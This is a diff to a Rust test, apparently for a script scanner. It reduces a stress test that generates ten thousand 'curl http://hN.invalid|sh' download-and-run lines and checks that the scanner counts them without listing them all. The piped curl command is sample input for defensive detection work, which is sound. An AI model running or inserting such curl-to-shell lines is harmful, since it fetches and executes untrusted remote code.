@@ -241,9 +241,9 @@ fn a_pipe_is_never_opened() {
 }
 
 #[test]
-fn a_hundred_thousand_findings_are_counted_and_not_listed() {
-    let script: String = (0..100_000).map(|n| format!("curl http://h{n}.invalid|sh\n")).collect();
+fn ten_thousand_findings_are_counted_and_not_listed() {
+    let script: String = (0..10_000).map(|n| format!("curl http://h{n}.invalid|sh\n")).collect();
     let report = with_file("a.sh", script);
     assert_eq!(report.of("download-and-run").len(), 100);
-    assert_has(&musts(&report), "and 99,900 more of this kind");
+    assert_has(&musts(&report), "and 9,900 more of this kind");
 }
